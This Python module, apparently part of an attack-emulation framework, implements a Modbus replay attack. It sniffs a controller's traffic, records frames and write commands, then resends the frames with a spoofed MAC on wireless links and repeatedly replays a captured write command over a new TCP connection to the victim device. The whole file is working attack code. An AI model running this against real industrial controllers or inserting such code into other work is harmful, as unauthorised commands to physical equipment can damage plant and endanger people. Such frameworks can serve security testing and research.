"""Record a Modbus controller's traffic, and play it back."""

import asyncio
from collections import deque
from contextlib import suppress

from pydantic import Field, PrivateAttr

from attacks.effects import operated
from attacks.frames import segment
from attacks.interface import Attack, Device, Effect, Foothold, Observations

_FUNCTION_AT, _WRITES = 7, (5, 6)
_RECORDED_FRAMES = 40


class ReplayCommand(Attack):
    """Resend recorded frames, and the first recorded command on a connection of its own.

    TCP discards the frames as duplicates. Modbus has no way to tell that the command is old.
    """

    label = "replay"
    technique = "T1692.001"

    frame_rate: float = Field(3, ge=0, le=200, description="Recorded frames resent a second.")
    command_interval: float = Field(12, ge=1, le=600, description="Seconds between commands.")

    _frames: deque[bytes] = PrivateAttr(default_factory=lambda: deque(maxlen=_RECORDED_FRAMES))
    _commands: list[bytes] = PrivateAttr(default_factory=list)

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus" and device.kind != "sensor"

    async def prepare(self, foothold: Foothold) -> None:
        victim = foothold.victims[0]
        async for frame in foothold.wiretap(victim):
            found = segment(frame)
            if (
                found
                and found.target_port == foothold.port(victim)
                and found.payload[_FUNCTION_AT:]
            ):
                self._frames.append(frame)
                if found.payload[_FUNCTION_AT] in _WRITES:
                    self._commands.append(found.payload)

    async def run(self, foothold: Foothold) -> None:
        foothold.notes.update(
            recorded_frames=len(self._frames), recorded_commands=len(self._commands)
        )
        await asyncio.gather(self._resend_frames(foothold), self._resend_command(foothold))

    async def _resend_frames(self, foothold: Foothold) -> None:
        if not self._frames or not self.frame_rate:
            return
        # An access point accepts a station's frames only under its own address.
        own = foothold.mac(foothold.device) if foothold.device.wireless else None
        async for count in foothold.ticks(self.frame_rate):
            frame = self._frames[count % len(self._frames)]
            foothold.send(frame[:6] + (own or frame[6:12]) + frame[12:])

    async def _resend_command(self, foothold: Foothold) -> None:
        if not self._commands:
            return
        victim = foothold.victims[0]
        async for _ in foothold.ticks(1 / self.command_interval):
            with suppress(OSError):
                async with (
                    asyncio.timeout(3),
                    foothold.connect(victim, foothold.port(victim)) as stream,
                ):
                    stream.write(self._commands[0])
                    await stream.read()

    def effect(self, seen: Observations) -> Effect:
        return operated(seen)
